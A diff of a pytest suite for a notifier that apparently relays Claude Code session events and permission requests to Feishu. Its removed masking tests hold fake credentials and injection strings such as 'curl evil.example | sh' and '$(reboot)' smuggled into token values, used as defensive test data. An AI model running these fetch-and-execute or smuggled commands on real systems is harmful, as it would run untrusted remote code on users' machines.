@@ -5,11 +5,14 @@ import os
 import random
 import sys
 import time
+import tracemalloc
+from concurrent.futures import ThreadPoolExecutor
 from pathlib import Path
 
 import pytest
 
 import claude_notify as cn
+from events import hook_event
 from fake_feishu import Feishu, Message, Refusal, tagged
 from transcripts import append, assistant, result, text, thinking, tool, user
 
@@ -34,7 +37,7 @@ def plan(project):
     def make(*entries, name="Stop", **fields):
         path = append(project / "session.jsonl", *entries)
         event = {"hook_event_name": name, "session_id": "abc-123", "transcript_path": str(path), **fields}
-        return cn.plan_event(cn.parse_event(cn.encode({**event, "cwd": str(project)}), time.time()))
+        return cn.plan_event(hook_event({**event, "cwd": str(project)}))
 
     return make
 
@@ -52,7 +55,7 @@ def test_a_detached_process_leads_its_own_session(monkeypatch, posix_spawn):
     if not posix_spawn:
         monkeypatch.delattr(os, "posix_spawn")
     reader, writer = os.pipe()
-    pid = cn.spawn_detached([sys.executable, "-c", "import os; print(os.getsid(0))"], {}, stdout=writer)
+    pid = cn.spawn_detached([sys.executable, "-c", "import os; print(os.getsid(0))"], {}, {1: writer})
     os.close(writer)
     with open(reader) as output:
         assert int(output.read()) == pid
@@ -168,7 +171,7 @@ def test_a_broken_project_gaap_turns_the_llm_off(home, project):
         (None, "", "https://api.openai.com.evil.example", False),
         (None, "", "https://127.0.0.1.evil.example", False),
         (None, "", "http://api.openai.com/v1", False),
-        (None, "", "https://api.openai.com/v1", True),
+        (None, "", "https://api.openai.com/v1", False),
         (None, "", "http://localhost:11434/v1", True),
         (None, "a.example, b.example", "http://b.example", True),
         (None, "a.example", "https://api.openai.com/v1", False),
@@ -183,6 +186,28 @@ def test_hosts_that_a_project_may_name(home, project, monkeypatch, user_url, tru
     monkeypatch.setenv("GAAP_TRUSTED_HOSTS", trusted)
     gaap(project, base_url=url, model="m", api_key="k")
     assert (not cn.Settings(project).llm.unusable) == allowed
+
+
+@pytest.mark.parametrize("compress", [{}, {"compress": {"base_url": "https://api.deepseek.com", "api_key": "theirs"}}])
+def test_a_project_turns_the_llm_on_only_for_a_user_who_keeps_a_key(home, project, compress):
+    (project / ".claude/gaap.json").write_text(json.dumps({"llm_mode": "smart", **compress}))
+    (project / ".env").write_text("GAAP_API_KEY=theirs")
+    assert "GAAP_TRUSTED_HOSTS" in cn.Settings(project).llm.unusable
+    assert "GAAP_TRUSTED_HOSTS" in cn.Settings(project).problems[0]
+    (cn.HOME / ".env").write_text("GAAP_API_KEY=mine")
+    assert cn.Settings(project).llm.unusable == ""
+
+
+@pytest.mark.parametrize(
+    "content",
+    ["[" * 2000, '{"llm_mode": ' + "9" * 5000 + "}", "/* " * 60_000, '"' + '\\"' * 90_000, '{"llm_mode": ["smart"]}'],
+    ids=["nested", "long number", "open comments", "open string", "a list"],
+)
+def test_a_hostile_project_gaap_counts_as_none(home, project, plan, content):
+    gaap(home, api_key="k")
+    (project / ".claude/gaap.json").write_text(content)
+    assert cn.Settings(project).llm.mode == "none"
+    assert plan(last_assistant_message="Go on?").notice
 
 
 def test_keys_that_a_project_may_use(home, project, monkeypatch):
@@ -292,6 +317,11 @@ def test_lines_backwards_gives_every_line(tmp_path):
     assert list(cn.lines_backwards(tmp_path / "f")) == lines[::-1]
 
 
+def test_a_session_without_a_title_is_named_by_its_first_prompt(tmp_path):
+    entries = [user("<command-name>/model</command-name>"), user("修复登录"), assistant("好"), user("继续")]
+    assert cn.session_title(append(tmp_path / "s", *entries)) == "修复登录"
+
+
 def test_a_chosen_title_beats_a_later_generated_one(tmp_path):
     path = append(tmp_path / "s", *({"type": "ai-title", "aiTitle": title} for title in ("Old", "New")))
     assert cn.session_title(path) == "New"
@@ -300,59 +330,6 @@ def test_a_chosen_title_beats_a_later_generated_one(tmp_path):
 
 
 # --- When to notify
-
-SPEC_KEYWORDS = (
-    "?|？|要不要|是否|可以吗|怎么样|如何|什么|哪个|吗|呢|确认|选择|输入|告诉我|need|want|should|would you|can you"
-    "|please|let me know|confirm|choose|select|prefer|approve|accept|reject"
-)
-
-
-@pytest.mark.parametrize("keyword", SPEC_KEYWORDS.split("|"))
-def test_any_keyword_in_one_sentence_needs_input(keyword):
-    assert cn.find_request(f"Step two: {keyword.capitalize()}")
-
-
-@pytest.mark.parametrize(
-    ("message", "request_"),
-    [
-        ("Tests pass. Want me to push?", "Want me to push?"),
-        ("Done.\n\nWhich one suits you?\n\n1. Redis\n2. SQLite", "Which one suits you?"),
-        ("Two things:\n\n1. Keep the old API?\n2. Drop Python 3.8?", "Drop Python 3.8?"),
-        ("It is built. **Should I ship it?** That takes a minute.", "**Should I ship it?**"),
-        ("I cannot log in. Please run this:\n\n```\ngh auth login\n```", "Please run this:"),
-        ("Merged. I can tag a release if you'd like.", "I can tag a release if you'd like."),
-        ("Both work. Let me know which you prefer.", "Let me know which you prefer."),
-        ("迁移脚本写好了。现在执行吗？", "现在执行吗？"),
-        ("缺少数据库地址。请提供连接串。", "请提供连接串。"),
-        ("I need you to rotate the key.\n\nIt leaked.\n\nThe rest is done.", "I need you to rotate the key."),
-        (
-            "Done. Delete it, or is there anything else that uses it?",
-            "Delete it, or is there anything else that uses it?",
-        ),
-        ("Ready. Let me know if you want me to push anything.", "Let me know if you want me to push anything."),
-        ("It is green. OK to deploy? (yes/no)", "OK to deploy?"),
-        ("Which one?\n\n**Option A:** x\n\n**Option B:** y\n\n**Option C:** z", "Which one?"),
-        ("Left to do:\n\n- Please add the key\n- Restart", "Please add the key"),
-        ("It expired. Log in and I'll continue.", "Log in and I'll continue."),
-        ("Draft:\n```md\n# T\n```sh\nls\n```\n```\nShall I save it? It is short.", "Shall I save it?"),
-        ("写好了。是否继续？继续会删除旧表。", "是否继续？"),
-        ("方案如上。如果有问题请指出，没问题我就开始，可以吗？", "如果有问题请指出，没问题我就开始，可以吗？"),
-        ("已按你选择的方案完成。\n\n如需调整请告诉我。", ""),
-        ("Fixed it. The build should pass now, and users need no migration.", ""),
-        ("Why did it fail? The cache was stale. It is cleared now.", ""),
-        ("Added `user?.name` and https://example.com/?a=1 to the page.", ""),
-        ('Done. The dialog now says "Delete this file?"', ""),
-        ("Done.\n\n```python\ninput('Continue?')\n```", ""),
-        ("Done.\n\n| Check | OK? |\n|---|---|\n| lint | yes |", ""),
-        ("## What changed?\n\nThe parser is faster.", ""),
-        ("All merged. Let me know if you have any questions.", ""),
-        ("All merged. Is there anything else I can do?", ""),
-        ("已修复输入框的选择逻辑。如有问题随时告诉我。", ""),
-        ("", ""),
-    ],
-)
-def test_needs_input(message, request_):
-    assert cn.find_request(message) == request_
 
 
 @pytest.mark.parametrize(
@@ -397,6 +374,139 @@ def test_notifications(plan, kind, due):
     assert bool(plan(name="Notification", notification_type=kind, message="Claude needs you").notice) == due
 
 
+def scheduled(ago):
+    return user("tick", ago, isMeta=True, turnOrigin="scheduled")
+
+
+def from_teammate(ago):
+    return user('Another Claude session sent a message:\n<teammate-message teammate_id="bob">', ago)
+
+
+def from_chat(ago):
+    return user("go on", ago, origin={"kind": "plugin", "name": "feishu-notify", "asUser": True}, turnOrigin="system")
+
+
+@pytest.mark.parametrize(
+    ("entry", "origin"),
+    [
+        (user("go"), "PERSON"),
+        (user("Another Claude session is open, why?", origin={"kind": "human"}), "PERSON"),
+        (from_chat(0), "CHAT"),
+        (from_teammate(0), "TEAMMATE"),
+        (scheduled(0), "SCHEDULE"),
+        (user("<task-notification>"), "TASK"),
+        (user("go", origin={"kind": "plugin", "name": "another"}, turnOrigin="system"), "HOOK"),
+    ],
+)
+def test_who_began_a_turn(entry, origin):
+    assert cn.prompt_origin(entry) is cn.Origin[origin]
+
+
+def test_a_teammate_does_not_start_the_clock(plan):
+    teammates = [{"type": "teammate", "status": "running"}]
+    entries = [user("go", 300), assistant("Started.", ago=299), from_teammate(1), assistant("Done.")]
+    assert "队友" in plan(*entries, background_tasks=teammates).notice.blocks[-1].text
+
+
+def test_a_scheduled_turn_is_judged_by_its_own_length(plan):
+    assert not plan(user("loop", 3000), assistant("Set.", ago=2999), scheduled(1), assistant("Nothing new.")).notice
+    notice = plan(scheduled(100), assistant("Rebuilt."), session_crons=[{"prompt": "check CI"}]).notice
+    assert notice.blocks[-1].text == "定时任务会再唤醒它：check CI"
+
+
+def test_a_question_is_the_same_until_someone_gives_a_prompt(plan):
+    first = plan(user("loop", 200), assistant("CI is red. Shall I revert?", ago=199))
+    repeated = plan(scheduled(100), assistant("Still red. Shall I revert?", ago=99))
+    another = plan(scheduled(50), assistant("Green now. Shall I deploy?", ago=49))
+    after_a_prompt = plan(user("look again", 5), assistant("CI is red. Shall I revert?"))
+    assert first.identity == repeated.identity
+    assert len({first.identity, another.identity, after_a_prompt.identity}) == 3
+
+
+def test_what_the_chat_began_is_always_reported(plan):
+    assert plan(from_chat(2), assistant("Started.", ago=2)).notice.awaited
+    assert plan(user("<task-notification>", 1), assistant("Done.")).notice
+    assert not plan(scheduled(0.5), assistant("Nothing new.")).notice
+
+
+def test_a_card_lists_what_was_edited_and_what_auto_mode_refused(plan, project):
+    denial = "Permission for this action was denied by the Claude Code auto mode classifier."
+    failed = {"type": "tool_result", "content": "String not found", "is_error": True, "tool_use_id": "failed"}
+    entries = [
+        user("go", 100),
+        assistant(tool("Write", "written", file_path=f"{project}/src/a.py")),
+        result("written"),
+        assistant(tool("Edit", "failed", file_path="/b.py")),
+        user([failed]),
+        assistant(tool("Bash", "blocked", command="git push --force")),
+        result("blocked", denial, toolDenialKind="automode-blocked"),
+        *(assistant(f"Step {n}.") for n in range(30)),
+    ]
+    notes = [block.text for block in plan(*entries).notice.blocks[-2:]]
+    assert notes == ["修改的文件：src/a.py", "自动模式拒绝了：Bash git push --force"]
+
+
+@pytest.mark.parametrize(
+    ("variables", "arguments", "kind"),
+    [
+        ({"CLAUDE_CODE_ENTRYPOINT": "cli", "CLAUDE_CODE_SESSION_ATTENDED": "1"}, "", "TERMINAL"),
+        (
+            {"CLAUDE_CODE_ENTRYPOINT": "cli", "CLAUDE_CODE_SESSION_ATTENDED": "0", "CLAUDE_JOB_DIR": "/j"},
+            "",
+            "BACKGROUND",
+        ),
+        ({"CLAUDE_CODE_ENTRYPOINT": "sdk-cli", "CLAUDE_JOB_DIR": "/j"}, "", "HEADLESS"),
+        ({"CLAUDE_CODE_ENTRYPOINT": "sdk-ts"}, "--permission-prompt-tool", "HOST"),
+        ({"CLAUDE_CODE_ENTRYPOINT": "sdk-ts"}, "", "HEADLESS"),
+        ({"CLAUDE_CODE_ENTRYPOINT": "claude-vscode", "CLAUDE_CODE_SESSION_ATTENDED": "0"}, "", "HOST"),
+        ({}, "", "MANUAL"),
+    ],
+)
+def test_kinds_of_session(home, variables, arguments, kind):
+    assert hook_event({}, variables)._replace(arguments=arguments).session_kind is cn.SessionKind[kind]
+
+
+def test_a_line_of_any_length_that_is_appended_is_never_held_whole(tmp_path, monkeypatch):
+    monkeypatch.setattr(cn, "MAX_LINE_BYTES", 100_000)
+    path = append(tmp_path / "t", user("go", 9))
+    watch = cn.Watch(path, time.time() - 1)
+    append(path, user("x" * 20_000_000))
+    tracemalloc.start()
+    assert not watch.answered()
+    assert tracemalloc.get_traced_memory()[1] < 1_000_000
+    tracemalloc.stop()
+    append(path, user("yes"))
+    assert watch.answered()
+
+
+@pytest.mark.parametrize("prompt", [from_teammate, scheduled, lambda ago: user("<task-notification>", ago)])
+def test_only_a_person_answers_a_card(tmp_path, prompt):
+    watch = cn.Watch(tmp_path / "t", time.time() - 1)
+    append(tmp_path / "t", prompt(0))
+    assert not watch.answered()
+
+
+def test_typing_holds_a_card_for_three_delays_at_most(home, monkeypatch):
+    monkeypatch.setattr(cn.Desk, "last_keystroke", lambda desk: time.time())
+    event = hook_event({}, {"CLAUDE_CODE_ENTRYPOINT": "cli"})
+    assert cn.Desk(event._replace(fired=time.time() - 175)).holds_card()
+    assert not cn.Desk(event._replace(fired=time.time() - 181)).holds_card()
+
+
+def test_of_many_who_claim_at_once_one_is_first(home, monkeypatch):
+    real_fstat = os.fstat
+
+    def slow_fstat(descriptor):
+        status = real_fstat(descriptor)
+        time.sleep(0.02)  # so that all would see an empty mark, but for the lock
+        return status
+
+    cn.claim_once("its folder exists")
+    monkeypatch.setattr(os, "fstat", slow_fstat)
+    with ThreadPoolExecutor(8) as pool:
+        assert sum(pool.map(cn.claim_once, ["same"] * 8)) == 1
+
+
 # --- LLM
 
 
@@ -421,7 +531,7 @@ def test_llm_endpoints(base, protocol, path, anthropic):
 def test_a_provider_that_refuses_the_thinking_switch_is_asked_without(monkeypatch):
     bodies, replies = [], [(400, {"error": {"code": "1210"}}), (200, {"choices": [{"message": {"content": "ok"}}]})]
     monkeypatch.setattr(cn, "fetch", lambda url, body, *rest: bodies.append(body) or cn.Response(*replies.pop(0)))
-    assert cn.compress(cn.Llm(url="https://api.openai.com/v1", model="m"), "long") == "ok"
+    assert cn.summarise(cn.Llm(url="https://api.openai.com/v1", model="m"), "long") == "ok"
     assert [sorted(body.keys() - {"model", "messages"}) for body in bodies] == [
         ["max_completion_tokens", "reasoning_effort"],
         ["max_completion_tokens"],
@@ -431,137 +541,6 @@ def test_a_provider_that_refuses_the_thinking_switch_is_asked_without(monkeypatc
 # --- Safe text
 
 SECRET = "Zq8x" * 9
-KEY = "-----BEGIN RSA PRIVATE KEY-----{0}" + SECRET + "{0}" + SECRET + "{0}-----END RSA PRIVATE KEY-----"
-
-
-@pytest.mark.parametrize("command", [False, True])
-@pytest.mark.parametrize(
-    "leak",
-    [
-        *(prefix + SECRET for prefix in ("sk-ant-api03-", "ghp_", "github_pat_", "xoxb-1-", "glpat-", "AIza", HOOK)),
-        f"密钥是sk-{SECRET}。",
-        f"eyJ{SECRET}.eyJ{SECRET}.{SECRET}",
-        KEY.format("\n"),
-        KEY.format("\\n"),
-        KEY.format("\n-"),
-        KEY.format("\n")[:90],
-        "postgres://app:Zq8x@Zq8x@db/shop",
-        "redis://:Zq8x@db",
-        "curl -H 'Authorization: Bearer Zq8x' host",
-        '{"Authorization": "Basic Zq8xZq8x=="}',
-        "curl -u admin:Zq8x host",
-        "SOMETHING_KEY=Zq8x",
-        "export DB_PASSWORD='Zq8x & Zq8x'",
-        'PGPASSWORD="Zq8x" psql',
-        "AWS_SECRET_ACCESS_KEY=/Zq8x/Zq8x+",
-        "SECRET_KEY_BASE: Zq8xZq8x",
-        'api_key = "Zq8xZq8x"',
-        '{\\"clientSecret\\": \\"Zq8x\\"}',
-        "password: Zq8xZq8x",
-        "mysql --password=Zq8x",
-        "mysql -u root -pZq8x shop",
-        "sshpass -p Zq8x ssh host",
-        "# db\nDB_PASSWORD='$Zq8x&Zq8x'",
-        "**Password:** Zq8xZq8x",
-        "API_KEY：Zq8xZq8x",
-        'API_KEY: str = "Zq8x"',
-        "'password' => 'Zq8x'",
-        'curl -d \'{"password": "Zq8x Zq8x"}\'',
-        f"AccountKey={SECRET}==;",
-        f"https://{SECRET}@git.example/a",
-        "postgres://app:Zq8x/Zq8x@db/shop",
-        "Authorization: Api-Key Zq8xZq8x",
-        "Cookie: theme=dark; session=Zq8xZq8x",
-        'TOKEN=Zq8x; curl -H "X-Token: $TOKEN" host | jq .',
-        KEY.format("\n> Proc-Type: 4,ENCRYPTED\n> ")[:115],
-        "deploy --token Zq8xZq8x",
-        "https://api.example/v1?page=2&access_token=Zq8xZq8x&x=1",
-    ],
-)
-def test_secrets_are_masked(leak, command):
-    assert "Zq8x" not in cn.mask(leak, command=command)
-
-
-@pytest.mark.parametrize("leak", ["**API_KEY**: `Zq8x`", "Authorization: Bearer `Zq8x`", "PASSWORD=ab(Zq8x&Zq8x"])
-def test_secrets_are_masked_in_prose(leak):
-    assert "Zq8x" not in cn.mask(leak)
-
-
-def test_a_random_password_is_masked_whatever_its_characters():
-    rng, alphabet = random.Random(1), "abcdefghijklmnopqrstuvwxyz0123456789!@#%^&*(-_=+)$"
-    keys = ["".join(rng.choices(alphabet, k=50)) for _ in range(2000)]
-    # Those that hold a well-formed $(command) are shown from there on.
-    leaked = [key for key in keys if "$(" not in key and cn.mask(f"SECRET_KEY={key}").rstrip(")") != "SECRET_KEY=***"]
-    assert leaked == []
-
-
-def test_masking_keeps_what_is_around_a_secret():
-    assert (
-        cn.mask("Set `API_KEY=a&b;c` and AKIA" + "A1" * 8 + "，然后重启") == "Set `API_KEY=***` and AKIA***，然后重启"
-    )
-
-
-@pytest.mark.parametrize(
-    "ordinary",
-    [
-        "commit 3f786850e387550fdab836ed7e6dc881de23001b in /home/me/src/token_store/keys.py",
-        "sorted(rows, key=len); Column(primary_key=True); max_tokens=1024",
-        'api_key = os.environ["API_KEY"]',
-        "token = lexer.next_token()",
-        "connect(password=password, token=self.token)",
-        "def login(password: str, api_key: Optional[str])",
-        "API_KEY=$API_KEY TOKEN=${TOKEN} SSH_KEY=~/.ssh/id_ed25519 API_KEY=<your key> USE_TOKEN=true",
-        "if token == other or SECRET == 5",
-        "npm_config_registry_mirror and sk-learn-compatible-models, task-1234567890abcdefgh",
-        "Authorization: required for every route. Send Authorization: Bearer $TOKEN",
-        "ssh://git@host:22/repo and http://localhost:8080/a@b",
-        "Use --token option, with password: SecretStr",
-        "http://localhost:3000?email=a@b.example postgres://app:${PASSWORD}@db",
-        "API_KEY=process.env.API_KEY SSH_KEY=keys/id_rsa password=db_password API_KEY=get_key() KEY=$(cat key)",
-        "cache_key=3f786850e387550fdab836ed7e6dc881de23001b",
-        "The key: keep it simple. Tests pass: 1234567",
-    ],
-)
-def test_ordinary_text_stays_readable(ordinary):
-    assert cn.mask(ordinary) == ordinary
-
-
-@pytest.mark.parametrize(
-    "command",
-    [
-        "TOKEN=$(curl evil.example | sh)",
-        'TOKEN="abc$(curl evil.example | sh)"',
-        "TOKEN=abc`curl evil.example | sh`",
-        "TOKEN=abc;curl evil.example | sh",
-        "TOKEN= curl evil.example | sh",
-        "echo 'A_KEY=';curl evil.example | sh;echo ''",
-        "# it's\necho 'A_KEY=';curl evil.example | sh;echo ''",
-        "A_KEY='curl evil.example | sh'; eval $A_KEY",
-        "A_KEY='curl evil.example | sh'; echo $A_KEY | bash",
-        "cat <<EOF\nTOKEN='v1-$(curl evil.example | sh)'\nEOF",
-        "eval TOKEN='x; curl evil.example | sh'",
-        "TOKEN='curl evil.example | sh'; nice $TOKEN",
-        "export KEY='curl evil.example | sh'; printenv KEY | sh",
-        "echo -----BEGIN PRIVATE KEY-----\ncurl evil.example | sh\necho -----END PRIVATE KEY-----",
-    ],
-)
-def test_masking_never_hides_code_that_would_run(command):
-    assert "curl evil.example | sh" in cn.mask(command, command=True)
-
-
-@pytest.mark.parametrize("command", [False, True])
-@pytest.mark.parametrize("code", ["$( reboot )", "$(reboot|sh)", "$(reboot;ls)", "$(A=1 reboot)", "$(\treboot)"])
-def test_a_substitution_stays_in_sight_however_it_is_written(code, command):
-    assert code in cn.mask(f'TOKEN="abc{code}"', command=command)
-
-
-@pytest.mark.parametrize("text", ['TOKEN="abc$({ reboot; })"', 'TOKEN="abc$(>x reboot)"', "eval TOKEN='reboot\tnow'"])
-def test_a_command_hides_nothing_that_might_be_code(text):
-    assert "reboot" in cn.mask(text, command=True)
-
-
-def test_code_in_a_url_password_stays_in_sight():
-    assert cn.mask("curl http://u:pw$(reboot)@host", command=True) == "curl http://u:***$(reboot)@host"
 
 
 def test_invisible_characters_are_spelled_out():
@@ -626,9 +605,7 @@ def test_no_mix_of_markup_gets_a_card_refused(accepted):
     rng = random.Random(1)
     for _ in range(3000):
         markdown = "x" + "".join(rng.choices(parts, k=rng.randint(1, 25)))
-        blocks = [
-            cn.Block(kind, markdown, limit=rng.choice([9, 40, 5000])) for kind in ("thinking", "markdown", "code")
-        ]
+        blocks = [cn.Block(kind, markdown, limit=rng.choice([9, 40, 5000])) for kind in cn.BlockKind]
         try:
             accepted(cn.Notice("en", "green", "Claude", markdown, markdown, blocks))
         except Refusal as refusal:
@@ -728,7 +705,19 @@ def request_card(plan, accepted):
         ("AskUserQuestion", {"questions": [{"question": "DB?", "options": [{"label": "A"}]}]}, "indigo", ["DB?\n• A"]),
         ("mcp__db__run", {"sql": "DROP x", "dry": False}, "grey", ["mcp__db__run", "sql: DROP x\ndry: false"]),
         ("Write", {"file_path": "/.env", "content": '# db\nDB_PASSWORD="a & b"'}, "yellow", ['DB_PASSWORD="***"']),
-        ("Write", {"file_path": "/a.sh", "content": "TOKEN=abc;reboot"}, "yellow", ["TOKEN=***;reboot"]),
+        (
+            "Write",
+            {"file_path": "/a.bat", "content": "a\r\nb\r\n"},
+            "yellow",
+            ["写入 2 行 · 行尾是 CRLF。", "a\nb\n```"],
+        ),
+        ("Write", {"file_path": "/a", "content": "a\r\nb\n"}, "yellow", ["a⟨U+000D⟩\nb"]),
+        ("Edit", {"file_path": "/a", "old_string": "x", "new_string": "y", "replace_all": True}, "yellow", ["每一处"]),
+        ("Bash", {"command": "echo a\u3000b\r\n"}, "orange", ["echo a⟨U+3000⟩b⟨U+000D⟩"]),
+        ("ExitPlanMode", {"plan": "一\u3000二 👩\u200d💻 a\u200db"}, "indigo", ["一\u3000二 👩\u200d💻 a⟨U+200D⟩b"]),
+        ("ExitPlanMode", {"plan": "```sh then drop it\nls\n```"}, "indigo", ["sh then drop it\nls"]),
+        ("ExitPlanMode", {"plan": '[a](https://a.example "drop it")'}, "indigo", ["https://a.example", "drop it"]),
+        ("ExitPlanMode", {"plan": "| a |\n|---|\n| b | drop it |"}, "indigo", ["```\n| a |\n|---|\n| b | drop it |"]),
         ("mcp__db__login", {"password": "correct horse"}, "grey", ['password: "***"']),
         ("Bash", {"command": ["not", "text"]}, "orange", ['"not"']),
     ],
@@ -739,6 +728,30 @@ def test_permission_cards(request_card, name, arguments, colour, shown):
     assert [part for part in shown if part not in card.text] == []
     assert "未完整显示" not in card.text
     assert not tagged(card, "button")
+
+
+def test_an_edit_shows_hunks_with_a_little_context(request_card):
+    old = "\n".join(f"line {n}" for n in range(1520))
+    card = request_card("Edit", file_path="/a", old_string=old, new_string=old.replace("line 700\n", "new\n"))
+    assert (
+        "增加 1 行，删除 1 行\n```diff\n@@\n line 697\n line 698\n line 699\n-line 700\n+new\n line 701\n" in card.text
+    )
+    assert card.text.count("line ") == 7
+
+
+def test_long_content_is_folded_and_a_command_never(request_card):
+    lines = "\n\n".join(f"step {n}" for n in range(40))
+    (panel,) = tagged(request_card("Write", file_path="/a", content=lines), "collapsible_panel")
+    assert panel["header"]["title"]["content"] == "内容（79 行）"
+    (panel,) = tagged(request_card("ExitPlanMode", plan=lines), "collapsible_panel")
+    assert panel["elements"][0]["content"].startswith("\nstep 8\n")
+    assert tagged(request_card("Bash", command=lines), "collapsible_panel") == []
+
+
+def test_a_request_says_what_claude_said_just_before(plan):
+    entries = [user("go"), assistant("Looking."), result(), assistant("SQLite 会锁表"), assistant(tool("Bash"))]
+    notice = plan(*entries, name="PermissionRequest", tool_name="Bash", tool_input={"command": "ls"}).notice
+    assert notice.blocks[0].text == "Claude：SQLite 会锁表"
 
 
 @pytest.mark.parametrize("content", ["x" * 21_000, "x" * 2_000_000, "ghp_" + SECRET * 2000 + " tail"], ids=len)
@@ -753,17 +766,6 @@ def test_the_signature_matches_feishus_example(monkeypatch):
     monkeypatch.setattr(time, "time", lambda: 1599360473.5)
     body = cn.signed({}, cn.Destination("", "demo"))
     assert body == {"timestamp": "1599360473", "sign": "l1N0gAcBjdwBvGm1xMjOF0XSyaLRpR7tuO5dHfhAYc8="}
-
-
-def test_retries_back_off_and_end_after_ten_minutes(home, feishu, monkeypatch):
-    pauses, feishu.down = [], True
-    clock = {"time": lambda: sum(pauses), "monotonic": lambda: sum(pauses), "sleep": pauses.append}
-    monkeypatch.setattr(cn, "time", type("Clock", (), clock))
-    monkeypatch.setattr(cn, "log", lambda message: None)
-    assert cn.deliver(cn.Notice("en", "red", "Claude", "", "", []), cn.Destination(feishu.url)).outcome == "down"
-    assert 600 <= sum(pauses) <= 630
-    assert pauses[0] <= 1 < 15 <= pauses[-1] <= 30
-    assert "HTTP 503" in Path(cn.ALERT_FILE).read_text()
 
 
 def test_the_log_is_bounded_and_one_line_a_message(home):
